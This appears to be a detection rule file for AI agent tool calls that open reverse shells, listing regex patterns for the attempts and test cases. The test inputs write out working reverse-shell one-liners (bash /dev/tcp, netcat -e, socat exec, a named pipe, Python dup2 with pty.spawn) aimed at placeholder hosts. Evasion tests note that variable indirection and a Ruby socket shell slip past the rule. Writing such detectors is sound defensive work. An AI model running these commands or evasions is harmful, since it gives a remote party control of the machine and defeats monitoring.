# yaml-language-server: $schema=../../schema/rule.schema.json
schema_version: '0.1'
id: ATR-2026-DRAFT-1b58cd54
rule_version: 1
title: Command that opens a reverse shell
status: experimental
maturity: experimental
severity: critical
author: atrx maintainers
date: '2026/12/25'
detection_tier: pattern
description: >-
  A tool call joins a shell to a network connection, which gives whoever is at the other end control
  of the machine.

references:
  owasp_llm: ['LLM06:2025']
  owasp_agentic: ['ASI05:2026']
  mitre_atlas: ['AML.T0050']
  cwe: ['CWE-78']

tags:
  category: excessive-autonomy
  subcategory: reverse-shell
  scan_target: mcp
  confidence: medium

agent_source:
  type: mcp_exchange
  framework: [mcp]
  provider: [any]

detection:
  condition: any
  conditions:
    - description: 'An interactive shell redirected to a network device'
      field: tool_args
      operator: regex
      value: 'sh {1,3}-[il]{1,2} [^\n]{0,20}/dev/(?:tcp|udp)/[\w.$-]{1,60}/[\d$]'
    - description: 'netcat or socat told to run a shell'
      field: tool_args
      operator: regex
      value: '\b(?:nc|ncat|netcat|socat) [^\n|;]{0,100}(?:-[ec] {1,3}|--exec {1,3}|exec:)[\\"'']{0,3}(?:/(?:usr/)?bin/)?(?:(?:ba|z)?sh|cmd|powershell)\b'
    - description: 'An interactive shell piped to a network client'
      field: tool_args
      operator: regex
      value: 'sh {1,3}-i\b[^\n|]{0,20}\| {0,3}(?:nc|ncat|netcat|telnet|openssl s_client) '
    - description: 'A script that puts a socket on its standard streams and starts a shell'
      field: tool_args
      operator: regex
      value: '\.connect\([\s\S]{1,160}dup2\([\s\S]{1,200}(?:pty\.spawn|/bin/(?:ba)?sh)'
  false_positives:
    - 'An authorised penetration test, or writing notes about one.'

response:
  actions: [alert, snapshot]
  message_template: >-
    A tool call opens a reverse shell. Isolate the machine and look for the connection.

test_cases:
  true_positives:
    - input: '{"command":"bash -i >& /dev/tcp/192.0.2.10/9001 0>&1"}'
      expected: triggered
      matched_condition: Layer 1
      description: 'Bash''s network device'
    - input: '{"command":"nc example.com 9001 -e /bin/sh"}'
      expected: triggered
      matched_condition: Layer 2
      description: 'netcat'
    - input: '{"command":"socat tcp:example.net:9001 exec:bash,pty"}'
      expected: triggered
      matched_condition: Layer 2
      description: 'socat'
    - input: '{"command":"cat p | sh -i 2>&1 | nc example.com 9001 > p"}'
      expected: triggered
      matched_condition: Layer 3
      description: 'Through a named pipe'
    - input: '{"code":"s.connect((\"example.com\",9001));os.dup2(s.fileno(),0);pty.spawn(\"sh\")"}'
      expected: triggered
      matched_condition: Layer 4
      description: 'Python'
  true_negatives:
    - input: '{"command":"nc -zv example.com 443"}'
      expected: not_triggered
      description: 'A port check'
    - input: '{"command":"echo > /dev/tcp/localhost/5432"}'
      expected: not_triggered
      description: 'A port check in Bash'
    - input: '{"command":"rsync -e ssh a.txt example.com:"}'
      expected: not_triggered
      description: 'A program whose name ends in ''nc'''
    - input: '{"command":"docker exec -it web bash -i"}'
      expected: not_triggered
      description: 'A local interactive shell'
    - input: '{"code":"s.connect((\"example.com\",80));s.send(b\"HEAD /\")"}'
      expected: not_triggered
      description: 'An ordinary socket'

evasion_tests:
  - input: '{"command":"sh -i >& /dev/udp/192.0.2.10/53 0>&1"}'
    expected: triggered
    bypass_technique: udp
    notes: 'Both network devices are matched.'
  - input: '{"command":"d=/dev/tc; bash -i >& ${d}p/192.0.2.10/9001 0>&1"}'
    expected: not_triggered
    bypass_technique: variable_indirection
    notes: 'The device''s name is put together by the shell.'
  - input: '{"command":"ruby -rsocket -e ''c=TCPSocket.new(\"example.com\",9001);spawn(\"sh\",in:c,out:c)''"}'
    expected: not_triggered
    bypass_technique: other_language
    notes: 'Only the shell and Python forms are listed.'
